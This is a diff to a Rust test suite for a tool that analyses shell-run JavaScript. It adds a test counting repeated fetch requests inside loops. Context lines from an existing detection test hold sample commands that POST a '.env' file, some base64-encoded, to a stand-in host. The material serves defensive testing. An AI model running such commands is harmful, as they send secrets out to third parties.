@@ -1,7 +1,7 @@
 //! JavaScript and TypeScript. What Node does to files is checked against real runs, in `tests/reader/cases/`.
 
 use super::Project;
-use crate::reading::{Cargo, Reading, Verb};
+use crate::reading::{Cargo, Reading, Times, Verb};
 
 fn command(runtime: &str, code: &str) -> String {
     format!("{runtime} '{}'", code.replace('\'', r"'\''"))
@@ -118,6 +118,21 @@ fn secrets_and_files_are_followed_into_requests() {
     for body in ["fs.readFileSync('.env', 'utf8')", "fs.readFileSync('.env').toString('base64')", "Bun.file('.env')"] {
         let cargo = sent_by(&format!("fetch('https://a.example', {{ method: 'POST', body: {body} }})"));
         assert!(cargo.iter().any(|cargo| matches!(cargo, Cargo::File(path) if path.ends_with(".env"))), "{body}");
+    }
+}
+
+#[test]
+fn a_request_in_a_loop_counts_for_each_turn() {
+    let request = "fetch('https://a.example/x', { method: 'POST' })";
+    for (code, times) in [
+        ("for (let i = 0; i < 600; i++) await @", Times::exactly(600)),
+        ("for (let i = 1; i <= 3; i++) await @", Times::exactly(3)),
+        ("['a', 'b'].forEach(() => @)", Times::exactly(2)),
+        ("Array.from({ length: 600 }, () => @)", Times::exactly(600)),
+        ("for (const i of [...Array(50).keys()]) await @", Times::exactly(50)),
+    ] {
+        let reading = Project::new().shell(&command("node -e", &code.replace('@', request)));
+        assert_eq!(reading.effects().map(|effect| effect.manner.times).collect::<Vec<_>>(), [times], "{code}");
     }
 }
 
